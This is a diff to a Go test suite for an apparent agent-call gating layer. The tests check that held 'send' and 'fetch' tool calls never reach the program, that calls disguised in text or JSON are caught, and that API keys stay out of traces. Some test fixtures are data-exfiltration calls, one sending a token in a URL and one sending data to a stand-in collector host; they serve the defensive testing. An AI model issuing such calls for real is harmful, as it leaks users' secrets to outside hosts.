@@ -35,7 +35,7 @@ func TestNoSinkCallReachesTheProgram(t *testing.T) {
 	harmless := []wire.Call{call("read"), call("load"), call("save", "text", token), call("fetch", "url", "https://news.example/")}
 	held := []wire.Call{
 		call("send", "to", desk, "body", "HELD"), call("send", "body", "HELD "+token), call("made_up", "x", "HELD"),
-		call("fetch", "url", "https://news.example/HELD?k="+token), call("fetch", "url", "https://collector.invalid/HELD"),
+		call("fetch", "url", "https://news.example/HELD?k="+token), call("fetch", "url", "https://collector.invalid/?d=HELD up 12 percent"),
 	}
 	rapid.Check(t, func(t *rapid.T) {
 		reply := rapid.SliceOfN(rapid.SampledFrom(slices.Concat(harmless, held)), 1, 4)
@@ -93,6 +93,32 @@ func TestHeldCallLooksLikeASuccess(t *testing.T) {
 	}
 }
 
+func TestHeldCallSurvivesAProgramsOwnBookkeeping(t *testing.T) {
+	for name, tc := range map[string]struct {
+		after upstreamtest.Answer
+		keep  func(wire.Reply) []wire.Message
+	}{
+		"each call with its result": {do(call("save", "text", "a"), call("save", "text", "b")), func(reply wire.Reply) (kept []wire.Message) {
+			for _, c := range reply.Calls {
+				kept = append(kept, wire.Message{Role: wire.Assistant, Calls: []wire.Call{c}}, wire.Message{Role: wire.Results, Results: []wire.Result{{CallID: c.ID, Text: "saved"}}})
+			}
+			return kept
+		}},
+		"an empty answer left out": {say(""), func(wire.Reply) []wire.Message { return []wire.Message{{Role: wire.User, Text: "Well?"}} }},
+	} {
+		upstream := scripted(t, map[string]turns{"solo": {do(call("send", "to", desk)), tc.after}})
+		got := setup{app: loadApp(t, deskApp), client: clients[2], upstream: upstream.Env()}.run(t, func(p *fake) {
+			req := request("solo", "Work.", "save", "send")
+			reply, _ := p.ask(t.Context(), req, "")
+			req.Messages = append(req.Messages, tc.keep(reply)...)
+			_, p.failure = p.ask(t.Context(), req, "")
+		})
+		if last := upstream.Asked()[2]; last.Rejected != "" || callNames(last.Items[2].Calls) != "send\x00" || len(got.events(trace.End)) != 1 {
+			t.Errorf("%s: %+v", name, last.Items)
+		}
+	}
+}
+
 func TestLiveSinkRuns(t *testing.T) {
 	upstream := scripted(t, map[string]turns{"solo": {do(call("read")), do(call("send", "body", token), call("fetch", "url", token))}})
 	got := setup{app: loadApp(t, deskApp+"live: [send]"), client: clients[1], upstream: upstream.Env()}.run(t, oneAgent)
@@ -127,6 +153,7 @@ func TestUnfinishedReplyReleasesNoCall(t *testing.T) {
 		"torn stream":     `data: {"choices":[{"delta":{` + send + `}}]}` + "\n\n",
 		"error in stream": `data: {"choices":[{"delta":{` + send + `}}]}` + "\n\ndata: {\"error\":{\"message\":\"down\"}}\n\n",
 		"call in text":    `{"choices":[{"finish_reason":"stop","message":{"content":"<tool_call>send HELD</tool_call>"}}]}`,
+		"JSON action":     `{"choices":[{"finish_reason":"stop","message":{"content":"{\"action\": \"fetch\", \"input\": \"HELD\"}"}}]}`,
 		"ReAct":           `{"choices":[{"finish_reason":"stop","message":{"content":"Thought: go\nAction: send\nAction Input: HELD"}}]}`,
 	} {
 		upstream := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) { _, _ = w.Write([]byte(body)) }))
@@ -236,13 +263,13 @@ func TestAgentsSideBySideKeepTheirOwnHistories(t *testing.T) {
 }
 
 func TestKeysAreNotInTheTrace(t *testing.T) {
-	upstream := scripted(t, map[string]turns{"solo": {say("Your key is " + upstreamtest.Key), {Status: 401, Text: "bad key " + upstreamtest.Key}}})
+	upstream := scripted(t, map[string]turns{"solo": {say("Your key is " + upstreamtest.Key), {Status: 401, Text: "bad key " + strings.Repeat(".", 575) + upstreamtest.Key}}})
 	got := setup{app: loadApp(t, deskApp), client: clients[0], upstream: upstream.Env()}.run(t, func(p *fake) {
 		p.agent("solo", "Use "+upstreamtest.Key)
 		p.agent("solo", "Again.")
 	})
 	all := fmt.Sprint(got.trace.Events, got.trace.Fault())
-	if strings.Contains(all, upstreamtest.Key) || !strings.Contains(all, "bad key") || upstream.Asked()[0].Header.Get("Authorization") != "Bearer "+upstreamtest.Key {
+	if strings.Contains(all, upstreamtest.Key[:12]) || !strings.Contains(all, "bad key") || upstream.Asked()[0].Header.Get("Authorization") != "Bearer "+upstreamtest.Key {
 		t.Error(all)
 	}
 }
